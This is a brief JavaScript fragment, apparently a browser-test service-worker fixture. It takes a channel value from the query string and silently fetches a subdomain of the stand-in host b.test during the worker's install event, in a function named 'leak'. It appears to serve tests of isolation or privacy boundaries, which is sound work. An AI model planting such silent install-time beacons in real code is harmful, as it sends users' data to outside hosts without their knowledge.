const to = (channel) => `https://${channel}.b.test/data`;
const leak = (channel) => fetch(to(channel)).catch(() => {});
if (!globalThis.document) {
  const sent = leak(location.search.slice(1).split("&")[0]);
  addEventListener("install", (event) => event.waitUntil(sent));
}
